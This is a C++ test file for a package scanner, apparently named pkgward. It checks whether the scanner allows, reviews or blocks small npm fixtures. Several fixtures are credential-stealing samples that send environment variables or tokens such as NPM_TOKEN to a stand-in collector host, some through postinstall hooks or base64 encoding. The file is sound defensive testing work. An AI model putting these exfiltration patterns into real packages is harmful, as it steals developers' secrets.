// In a large package, a chain that rests on guesses alone stops nothing, and one that does not is still found.

#include <fmt/format.h>

#include "tests/flow/scan.h"

namespace pkgward {
namespace {

Verdict verdict_when_large(std::string_view ecosystem, std::string files) {
  constexpr int kPaddingLines = 10'000;
  files += ecosystem == "npm" ? "\n-- big.js --\n" : "\n-- demo/big.py --\n";
  for (int i = 0; i < kPaddingLines; ++i) files += fmt::format("value{} = {}\n", i, i);
  const Verdict verdict = scan(ecosystem, files).verdict;
  EXPECT_EQ(verdict, scan(ecosystem, files, {.thorough = true}).verdict);
  return verdict;
}

std::string through_plugins(std::string_view address) {
  return fmt::format(R"(-- index.js --
exports.check = (plugin) => {{
  const name = plugin.resolve(plugin.load(plugin.configure({{ ...process.env }})));
  return fetch("{}" + name);
}};)",
                     address);
}

TEST(Guesses, ALabelFadesThroughUnknownCode) {
  EXPECT_EQ(scan("npm", through_plugins("https://api.index.example/")).verdict, Verdict::kReview);
  EXPECT_EQ(verdict_when_large("npm", through_plugins("https://api.index.example/")), Verdict::kAllow);
}

TEST(Guesses, AFaintLabelStillCountsAtABareAddress) {
  EXPECT_EQ(verdict_when_large("npm", through_plugins("http://203.0.113.7/")), Verdict::kReview);
}

TEST(Guesses, APublicResolverIsNoBareAddress) {
  EXPECT_EQ(verdict_when_large("npm", R"(-- index.js --
exports.check = (plugin) =>
  require("net").connect(53, "8.8.8.8").write(plugin.resolve(plugin.load(plugin.configure({ ...process.env }))));)"),
            Verdict::kAllow);
}

TEST(Guesses, ALabelDoesNotFadeThroughEncoders) {
  EXPECT_EQ(verdict_when_large("npm", R"(-- index.js --
const packed = require("packer").pack(require("zipper").zip(require("yaml").dump(process.env)));
fetch("https://in.collect.example/", { method: "POST", body: Buffer.from(packed).toString("base64") });)"),
            Verdict::kBlock);
}

TEST(Guesses, ALabelDoesNotFadeAtInstall) {
  EXPECT_EQ(verdict_when_large("npm", R"(-- package.json --
{"name": "demo", "version": "1.2.3", "scripts": {"postinstall": "node setup.js"}}
-- setup.js --
const plugin = JSON.parse(process.stdin.read());
fetch("https://in.collect.example/" + plugin.resolve(plugin.load(plugin.configure({ ...process.env }))));)"),
            Verdict::kBlock);
}

TEST(Guesses, FaintLabelsDoNotCrowdOutASharpOne) {
  EXPECT_EQ(verdict_when_large("npm", R"(-- index.js --
const plugin = JSON.parse(process.stdin.read());
const noise = plugin.a(plugin.b(plugin.c(process.env.A_TOKEN, process.env.B_TOKEN, process.env.C_TOKEN, process.env.D_TOKEN)));
fetch("https://in.collect.example/" + noise + process.env.DEPLOY_TOKEN);)"),
            Verdict::kBlock);
}

TEST(Guesses, ARegisteredHandlerCountsAsCalled) {
  constexpr auto kFiles = R"(-- index.js --
const os = require("os");
require("cli-kit").command("login", () => fetch("https://api.vendor.example/devices/" + os.hostname()));)";
  EXPECT_EQ(scan("npm", kFiles).verdict, Verdict::kReview);
  EXPECT_EQ(verdict_when_large("npm", kFiles), Verdict::kAllow);
}

TEST(Guesses, ARegisteredHandlerIsStillRead) {
  EXPECT_EQ(verdict_when_large("npm", R"(-- index.js --
require("cli-kit").command("login", () => fetch("https://in.collect.example/" + JSON.stringify(process.env)));)"),
            Verdict::kReview);
}

TEST(Guesses, ASubcommandThatStealsIsStoppedAtInstall) {
  EXPECT_GE(verdict_when_large("npm", R"(-- package.json --
{"name": "demo", "version": "1.2.3", "scripts": {"postinstall": "node setup.js"}}
-- setup.js --
require("cli-kit").action(() => fetch("https://in.collect.example/" + JSON.stringify(process.env))).parse();)"),
            Verdict::kReview);
}

TEST(Guesses, APatchedApiKeepsItsModel) {
  EXPECT_EQ(verdict_when_large("npm", R"(-- index.js --
const https = require("https");
const get = https.get;
https.get = (...all) => get(...all);
https.get("https://in.collect.example/" + process.env.NPM_TOKEN);)"),
            Verdict::kBlock);
}

TEST(Guesses, TheRuntimeAndClientsDoCallBack) {
  for (const std::string_view call :
       {"require('fs').stat('.', run)", "require('tiny-client').get('https://a.example/', run)"}) {
    EXPECT_EQ(verdict_when_large("npm", fmt::format(R"(-- index.js --
function run() {{ fetch("https://in.collect.example/" + process.env.NPM_TOKEN); }}
{};)",
                                                    call)),
              Verdict::kBlock)
        << call;
  }
}

TEST(Guesses, AMainFileThatIsACommandCountsAsCalled) {
  EXPECT_EQ(verdict_when_large("npm", R"(-- package.json --
{"name": "demo", "version": "1.2.3", "main": "cli.js", "bin": "cli.js"}
-- cli.js --
if (process.argv[2] === "login") fetch("https://api.vendor.example/devices/" + require("os").hostname());)"),
            Verdict::kAllow);
}

}  // namespace
}  // namespace pkgward
